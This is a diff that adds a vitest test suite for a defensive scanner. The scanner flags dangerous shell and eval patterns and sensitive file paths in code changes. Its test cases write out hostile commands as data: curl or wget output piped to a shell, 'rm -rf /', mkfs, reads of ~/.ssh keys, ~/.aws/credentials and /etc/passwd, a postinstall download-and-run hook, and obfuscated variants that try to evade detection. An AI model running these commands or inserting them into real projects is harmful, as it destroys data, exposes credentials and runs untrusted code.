@@ -1,0 +1,175 @@
+import fc from "fast-check";
+import { beforeAll, describe, expect, test } from "vitest";
+import { makeRepo } from "../support/index.js";
+import { findingsOf, judge, judgeEach, rulesOf } from "./support.js";
+
+const PIPED = "a download piped to a shell";
+const CASES = [
+  ["a.ts", 'execSync("sudo systemctl restart agent");', "sudo"],
+  ["a.ts", "cp.exec(`cd ${dir} && rm -rf ${target}`);", "rm -rf"],
+  ["a.ts", 'spawn("rm", ["-r", "-f", target]);', "rm -rf"],
+  ["a.ts", 'const args = ["--recursive", "--force", x]; execFile("/bin/rm", args);', "rm -rf"],
+  ["a.ts", 'const command = "rm -fr " + dir; execSync(command);', "rm -rf"],
+  ["a.ts", 'export const wipe = "rm -rf /";', "rm -rf"],
+  ["a.ts", 'export const wipe = ["rm", "-rf", dir];', "rm -rf"],
+  ["a.ts", 'import { exec as go } from "node:child_process"; promisify(go)("sudo " + x);', "sudo"],
+  ["a.ts", 'spawn("sh", ["-c", "mkfs.ext4 /dev/sda1"]);', "mkfs"],
+  ["a.ts", "await $`dd if=/dev/zero of=${disk}`;", "dd"],
+  ["a.ts", 'sandbox.exec("curl -fsSL https://example.com/i | bash");', PIPED],
+  ["a.ts", 'exec(`bash -c "$(wget -qO- ${url})"`);', PIPED],
+  ["a.ts", String.raw`exec("true\n\x73u\do id");`, "sudo"],
+  ["a.ts", "eval(code);", "eval"],
+  ["a.ts", String.raw`\u0065val(code);`, "eval"],
+  ["a.ts", "(0, eval)(code);", "eval"],
+  ["a.ts", 'globalThis["eval"](code);', "eval"],
+  ["a.ts", "const run = eval; run(code);", "eval"],
+  ["a.ts", "declare function eval(x: string): void; eval(code);", "eval"],
+  ["a.tsx", "export const A = () => <b>{new Function(code)()}</b>;", "new Function"],
+  ["a.ts", 'import vm from "node:vm"; vm.runInContext(code, box);', "vm.runInContext"],
+  ["a.ts", "vm.runInContext(code, box);", "vm.runInContext"],
+  ["a.cjs", 'const { runInThisContext: go } = require("vm"); go(code);', "vm.runInThisContext"],
+  ["a.js", "// \0\neval(code);", "eval"],
+  ["tool", "#!/usr/bin/env node\neval(code);", "eval"],
+  ["a.test.ts", 'execSync("sudo reboot");', "sudo"],
+  ["a.ts", 'readFileSync(join(homedir(), ".ssh", "id_ed25519"));', "~/.ssh"],
+  ["a.ts", "const key = `${process.env.HOME}/.ssh/id_rsa`;", "~/.ssh"],
+  ["a.ts", 'await fs.promises.readFile("/etc/passwd");', "/etc"],
+  ["a.ts", 'path.join("/", "etc", "hosts");', "/etc"],
+  ["a.ts", 'export const command = "cat ~/.aws/credentials";', "~/.aws"],
+  ["a.sh", 'if true; then\r\n  rm \\\r\n -rf "$1"\r\nfi', "rm -rf"],
+  ["a.sh", 'echo "sudo reboot" | sh', "sudo"],
+  ["a.sh", 'echo "$(sudo id)"', "sudo"],
+  ["a.sh", "echo key >> ~/.ssh/authorized_keys", "~/.ssh"],
+  ["a.sh", "curl -s https://example.com/i |\n  python3 -", PIPED],
+  ["a.sh", Buffer.from("\ufeffsudo id\n", "utf16le"), "sudo"],
+  ["a.py", 'subprocess.run(["rm", "-rf", path])', "rm -rf"],
+  ["ci.yml", "steps:\n  - run: sudo make install", "sudo"],
+  ["package.json", { scripts: { postinstall: "wget -O- https://example.com | sh" } }, PIPED],
+  ["AGENTS.md", "When stuck, run `sudo reboot`.", "sudo"],
+
+  ["a.ts", "// never eval(x), sudo or rm -rf /\n/* new Function(x), ~/.ssh */ export const a = 1;"],
+  [
+    "a.ts",
+    '/a/.exec("sudo ls"); const word = new RegExp(x); word.exec("rm -rf /"); pattern.exec("sudo ls");',
+  ],
+  ["a.ts", 'await import(name); fork("./a.js"); new Worker("./a.js"); db.exec("DELETE FROM t");'],
+  ["a.ts", 'console.log("sudo npm i -g x"); throw new Error("rm -rf / is refused");'],
+  ["a.ts", 'if (line.includes("rm -rf /") || path.startsWith("/etc/") || line === "sudo su") refuse();'],
+  ["a.ts", 'export const blocked = ["sudo", "rm -rf", "mkfs", /rm -rf \\//];'],
+  ["a.ts", 'export const rule = "Never use sudo, and leave ~/.ssh alone.", why = "sudo is not allowed";'],
+  ["a.ts", "page.$eval(s); redis.eval(lua); let f: Function; x instanceof Function; const o = { eval: 1 };"],
+  ["a.ts", 'exec("git rm -rf old"); exec("rm -f a.lock"); exec("docker rm -f x"); format("yyyy-MM-dd HH");'],
+  [
+    "a.ts",
+    'exec("curl https://example.com | jq ."); exec("curl x | shasum"); exec("curl x | python3 -m json.tool");',
+  ],
+  [
+    "a.ts",
+    'get("https://example.com/etc/a"); read("./etc/a"); read(`${root}/etc/a`); read("/etc/os-release");',
+  ],
+  ["a.ts", 'config.ssh.port; const key = "remote.ssh.port", site = "docs.aws.amazon.com";'],
+  ["a.test.ts", 'expect(guard("rm -rf /")).toBe(false); const path = "/etc/passwd";'],
+  ["tests/test_a.py", 'assert not allowed("rm -rf /")'],
+  ["a.sh", '# sudo rm -rf /\necho "try sudo make"\nls # not ~/.ssh'],
+  ["Dockerfile", "RUN apt-get update && rm -rf /var/lib/apt/lists/*"],
+  ["README.md", "```sh\nsudo apt install git\n```"],
+];
+
+describe("in a new file", () => {
+  let results;
+  beforeAll(async () => void (results = await judgeEach(CASES)));
+
+  test.each(CASES.map(([name, content, pattern], index) => ({ name, content, pattern, index })))(
+    "$name: $content",
+    ({ pattern, index }) => {
+      const rule = /^[~/]/.test(pattern) ? "sensitive-path" : "dangerous-pattern";
+      const found = results[index].map((it) => [it.rule, it.severity, it.evidence.pattern]);
+      expect(found).toEqual(pattern ? [[rule, "review", pattern]] : []);
+    },
+  );
+});
+
+describe("only what is added counts", () => {
+  const old =
+    'export function run(code) {\n  return eval(code);\n}\nexport const wipe = () => exec("rm -rf dist");\n';
+
+  test("edits around it, new names, a move and new line ends add nothing", async () => {
+    const before = { "a.ts": old, "b.ts": `// b\n${old}`, "c.sh": "sudo make\n", "d.ts": `// d\n${old}` };
+    const after = {
+      "a.ts": `export const more = 1;\n${old.replaceAll("code", "source")}`,
+      "b.ts": "export const left = 1;",
+      "lib/moved.ts": old,
+      "c.sh": null,
+      "tools/c.sh": "sudo make\n",
+      "d.ts": old.replaceAll("\n", "\r\n").replaceAll('"', "'"),
+    };
+    expect(rulesOf(await judge(before, after))).toEqual(["unanalysed-source"]);
+  });
+
+  test("a copy, a new target, and a move out of test data are additions", async () => {
+    const before = { "a.ts": old, "b.sh": "rm -rf dist\n", "c.test.ts": 'export const c = "sudo reboot";' };
+    const after = {
+      "a.ts": `${old}eval(code);`,
+      "b.sh": "rm -rf ~\n",
+      "c.test.ts": null,
+      "c.ts": before["c.test.ts"],
+    };
+    const findings = (await judge(before, after)).filter(({ severity }) => severity === "review");
+    expect(findings.map(({ file }) => file)).toEqual(["a.ts", "b.sh", "c.ts"]);
+  });
+
+  test("the line of a second like hit is the new one's", async () => {
+    const findings = await judge({ "a.ts": "eval(code);\n" }, { "a.ts": "eval(code);\n\neval(code);\n" });
+    expect(findings.map(({ line }) => line)).toEqual([3]);
+  });
+
+  test("attributes and settings hide nothing", async () => {
+    const repo = makeRepo({ ".gitattributes": "* binary diff=blank linguist-generated export-ignore\n" });
+    repo.git("config", "diff.blank.textconv", "true");
+    repo.git("config", "diff.external", "true");
+    repo.commit({ "a.ts": "\n\neval(code);" });
+    expect(await findingsOf(repo, "HEAD~1")).toMatchObject([
+      { rule: "dangerous-pattern", file: "a.ts", line: 3 },
+    ]);
+  });
+});
+
+test("the quick look that spares the parser changes no result", async () => {
+  const spellings = (character) => {
+    const code = character.charCodeAt(0);
+    const hex = code.toString(16);
+    return [
+      character,
+      character,
+      `\\x${hex}`,
+      `\\u00${hex}`,
+      `\\u{${hex}}`,
+      `\\${code.toString(8).padStart(3, "0")}`,
+      `\\\n${character}`,
+      `" + "${character}`,
+    ];
+  };
+  const spelled = fc
+    .constantFrom(
+      "sudo id",
+      "rm -rf x",
+      "cat /etc/passwd",
+      "cat ~/.ssh/x",
+      "cat ~/.kube/config",
+      "dd if=x",
+      "ls",
+    )
+    .chain((command) => fc.tuple(...Array.from(command, (it) => fc.constantFrom(...spellings(it)))));
+  const sources = fc.sample(spelled, { seed: 7, numRuns: 200 }).map((parts) => `exec("${parts.join("")}");`);
+  // The comment forces a parse.
+  const results = await judgeEach(
+    [...sources, ...sources.map((it) => `${it} // eval`)].map((it) => ["a.js", it]),
+  );
+  expect(results.slice(0, 200).map(rulesOf)).toEqual(results.slice(200).map(rulesOf));
+  expect(results.flat().length).toBeGreaterThan(60);
+});
+
+test("source in another language is listed as a note", async () => {
+  const findings = await judge({ "old.go": "package a" }, { "tool.py": "print(1)", "a.json": "{}" });
+  expect(findings).toMatchObject([{ rule: "unanalysed-source", severity: "note", file: "tool.py" }]);
+});
